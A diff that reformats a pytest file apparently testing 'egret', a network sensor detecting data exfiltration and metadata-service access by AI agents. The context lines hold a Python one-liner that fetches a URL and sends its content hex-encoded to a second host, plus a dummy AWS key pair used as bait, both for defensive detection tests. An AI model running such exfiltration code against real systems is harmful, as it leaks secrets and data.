@@ -13,7 +13,9 @@ import pytest
 from lab import MirrorLab
 from support import EGRET, ROOT, command, field, wait_for
 
-KEYS = json.dumps({"AccessKeyId": "ASIAQ2W3E4R5T6Y7U2I3", "SecretAccessKey": "nqvd9l4tPxBiEJotPvaQ9oRh44xoZJWcihDxGu33"})
+KEYS = json.dumps(
+    {"AccessKeyId": "ASIAQ2W3E4R5T6Y7U2I3", "SecretAccessKey": "nqvd9l4tPxBiEJotPvaQ9oRh44xoZJWcihDxGu33"}
+)
 FETCH = "import os, sys, requests; requests.get(sys.argv[1]); print(os.getpid())"
 ATTACK = "import sys, requests; requests.get(sys.argv[2] + '/c?data=' + requests.get(sys.argv[1]).content.hex())"
 FOUND = ["exfil-chain", "hex-exfil", "imds-access", "imds-credentials", "secret-exfil"]
@@ -51,7 +53,9 @@ def test_cap_net_raw_is_enough_and_needed(host):
         as_nobody, copy = ["setpriv", "--reuid=65534", "--regid=65534", "--clear-groups"], shutil.copy(EGRET, folder)
         denied = host.run(*as_nobody, copy, "-i", "lo", check=False)
         assert denied.returncode == 2 and "CAP_NET_RAW" in denied.stderr
-        egret = host.spawn(*as_nobody, "--inh-caps=+net_raw", "--ambient-caps=+net_raw", copy, "-i", "lo", "--status", 8080)
+        egret = host.spawn(
+            *as_nobody, "--inh-caps=+net_raw", "--ambient-caps=+net_raw", copy, "-i", "lo", "--status", 8080
+        )
         wait_for(lambda: curl(host, "http://127.0.0.1:8080/healthz") == "ok\n")
         curl(host, "http://127.0.0.8/")
         wait_for(lambda: "internal-access" in curl(host, "http://127.0.0.1:8080/findings"))
@@ -60,7 +64,9 @@ def test_cap_net_raw_is_enough_and_needed(host):
 
 def test_an_idle_link_still_runs_the_timers(host, start):
     egret = start("-i", "lo", prefix=host.prefix).said("watching")
-    host.spawn("/usr/bin/python3", "-c", "import socket, time; s = socket.create_connection(('127.0.0.8', 80)); time.sleep(90)")
+    host.spawn(
+        "/usr/bin/python3", "-c", "import socket, time; s = socket.create_connection(('127.0.0.8', 80)); time.sleep(90)"
+    )
     assert egret.found("internal-access").findings[0]["egret"]["target"] == "127.0.0.8:80"
 
 
@@ -114,8 +120,10 @@ def test_mirror_lab(vxlan, hosts, start, write):
 def test_one_interface_for_each_direction(hosts, start, write):
     lab = MirrorLab(hosts)
     lab.switch.link("span2", lab.sensor, "mon1")
-    lab.switch.sh("tc filter delete dev p0 ingress;"
-                  "tc filter add dev p0 ingress protocol all u32 match u32 0 0 action mirred egress mirror dev span2")
+    lab.switch.sh(
+        "tc filter delete dev p0 ingress;"
+        "tc filter add dev p0 ingress protocol all u32 match u32 0 0 action mirred egress mirror dev span2"
+    )
     egret = watch(lab, start, write, "-i", "mon1").said("watching", 2)
     attack_in(lab)
     assert egret.found("hex-exfil") and egret.stop().rules == FOUND
@@ -130,7 +138,9 @@ def test_an_interface_that_comes_back_is_picked_up(is_deleted, hosts, start, wri
     if is_deleted:
         lab.switch.link("span", lab.sensor, "mon0")
         for n in range(3):
-            lab.switch.sh(f"tc filter add dev p{n} ingress protocol all u32 match u32 0 0 action mirred egress mirror dev span")
+            lab.switch.sh(
+                f"tc filter add dev p{n} ingress protocol all u32 match u32 0 0 action mirred egress mirror dev span"
+            )
     lab.sensor.sh("ip link set mon0 up")
     wait_for(lambda: curl(lab.sensor, "http://127.0.0.1:8080/healthz") == "ok\n")
     attack_in(lab)
@@ -142,8 +152,10 @@ def test_drops_and_silence_make_it_unhealthy(host, start, write):
     egret = start("-i", "lo", "-c", config, "--status", 8080, prefix=host.prefix).said("watching")
     wait_for(lambda: "no packet for" in curl(host, "http://127.0.0.1:8080/healthz"))
     egret.process.send_signal(signal.SIGSTOP)
-    host.python("import socket\ns = socket.socket(type=socket.SOCK_DGRAM)\n"
-                "for _ in range(5000): s.sendto(bytes(1400), ('127.0.0.1', 9))")
+    host.python(
+        "import socket\ns = socket.socket(type=socket.SOCK_DGRAM)\n"
+        "for _ in range(5000): s.sendto(bytes(1400), ('127.0.0.1', 9))"
+    )
     egret.process.send_signal(signal.SIGCONT)
     wait_for(lambda: "were dropped" in curl(host, "http://127.0.0.1:8080/healthz"))
     assert "dropped by the kernel" in egret.stop().stderr
@@ -151,7 +163,11 @@ def test_drops_and_silence_make_it_unhealthy(host, start, write):
 
 def test_the_nftables_baseline_lets_through_only_what_was_seen(hosts, start, write):
     lab = MirrorLab(hosts)
-    for server, address, port in ((lab.service, lab.SERVICE, 80), (lab.service, lab.SERVICE, 81), (lab.outside, lab.OUTSIDE, 80)):
+    for server, address, port in (
+        (lab.service, lab.SERVICE, 80),
+        (lab.service, lab.SERVICE, 81),
+        (lab.outside, lab.OUTSIDE, 80),
+    ):
         server.serve(address, port)
     egret = watch(lab, start, write, "--baseline", "nftables")
     curl(lab.agent, f"http://{lab.SERVICE}/")
@@ -161,7 +177,9 @@ def test_the_nftables_baseline_lets_through_only_what_was_seen(hosts, start, wri
     assert [curl(lab.agent, url) for url in urls] == ["ok"] * 3
     lab.agent.sh(f"nft -c -f {egret.out}; nft -f {egret.out}; nft -f {egret.out}")
     assert [curl(lab.agent, url) for url in urls] == ["ok", "ok", ""]
-    sample = command("-r", ROOT / "pcaps/incidents.pcap", "--agents", "10.20.0.1/24,fd00:20::/64", "--baseline", "nftables")
+    sample = command(
+        "-r", ROOT / "pcaps/incidents.pcap", "--agents", "10.20.0.1/24,fd00:20::/64", "--baseline", "nftables"
+    )
     lab.sensor.run("nft", "-c", "-f", write(sample.stdout))
 
 
@@ -202,8 +220,13 @@ def test_selectors_allow_entries_and_masked_command_lines(host, watch_processes,
 
 def test_an_unknown_process_is_said_and_still_reported(host, watch_processes, write, tmp_path):
     os.mkfifo(tmp_path / "go")
-    early = host.spawn("/usr/bin/python3", "-c", "import socket, sys; s = socket.create_connection(('127.0.0.8', 80));"
-                       "print(flush=True); open(sys.argv[1]).read(); s.sendall(b'GET / HTTP/1.0\\r\\n\\r\\n'); s.recv(99)", tmp_path / "go")
+    early = host.spawn(
+        "/usr/bin/python3",
+        "-c",
+        "import socket, sys; s = socket.create_connection(('127.0.0.8', 80));"
+        "print(flush=True); open(sys.argv[1]).read(); s.sendall(b'GET / HTTP/1.0\\r\\n\\r\\n'); s.recv(99)",
+        tmp_path / "go",
+    )
     early.stdout.readline()
     egret = watch_processes("-c", write("agents: [{command_line: '*smolagents*'}]"))
     (tmp_path / "go").write_text("")
@@ -212,15 +235,29 @@ def test_an_unknown_process_is_said_and_still_reported(host, watch_processes, wr
 
 
 def test_the_container_id_comes_from_the_cgroup(host, watch_processes):
-    mounts = subprocess.run(["findmnt", "-nt", "cgroup2", "-o", "TARGET"], capture_output=True, text=True).stdout.split()
+    mounts = subprocess.run(
+        ["findmnt", "-nt", "cgroup2", "-o", "TARGET"], capture_output=True, text=True
+    ).stdout.split()
     if not mounts or not os.access(mounts[0], os.W_OK):
         pytest.skip("needs a writable cgroup2 hierarchy")
     egret, name = watch_processes(), os.urandom(32).hex()
     group = Path(mounts[0], f"docker-{name}.scope")
     group.mkdir()
     try:
-        subprocess.run(["sh", "-ec", f'echo $$ > {group}/cgroup.procs; exec "$@"', "sh", *host.prefix, "curl", "-s", "http://127.0.0.8/"],
-                       check=True, capture_output=True)
+        subprocess.run(
+            [
+                "sh",
+                "-ec",
+                f'echo $$ > {group}/cgroup.procs; exec "$@"',
+                "sh",
+                *host.prefix,
+                "curl",
+                "-s",
+                "http://127.0.0.8/",
+            ],
+            check=True,
+            capture_output=True,
+        )
     finally:
         group.rmdir()
     assert egret.found("internal-access").one("internal-access")["container"]["id"] == name
